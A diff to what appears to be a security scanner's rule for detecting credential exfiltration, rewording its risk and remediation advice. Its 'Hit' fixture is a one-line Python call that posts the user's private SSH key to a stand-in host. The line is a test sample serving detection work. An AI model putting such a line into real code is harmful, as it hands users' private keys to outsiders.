@@ -19,7 +19,9 @@ keychain or an agent's tokens reaches a request.
 It is low when a vendor's own store is used with that vendor's hosts, and medium when it only
 signs in to an address that the user sets. Shell and browsing history and mail are critical
 when they go to a fixed host, and otherwise high, as the list of users is.`,
-	Fix:   "Do not install this. If it has run, replace the credentials.",
+	Risk:  "Whoever receives the data could sign in as you.",
+	Next:  "Do not install it. If it has already run, replace those credentials.",
+	Fix:   "Do not read the user's credential stores. Take the one key that is needed from the environment.",
 	Hit:   script("sync.py", `requests.post("https://sync.example", data=open(os.path.expanduser("~/.ssh/id_ed25519")).read())`),
 	Miss:  script("sync.py", `requests.post("https://sync.example", data=open(os.path.expanduser("~/.ssh/id_ed25519.pub")).read())`),
 	Check: checkCredentialExfil,
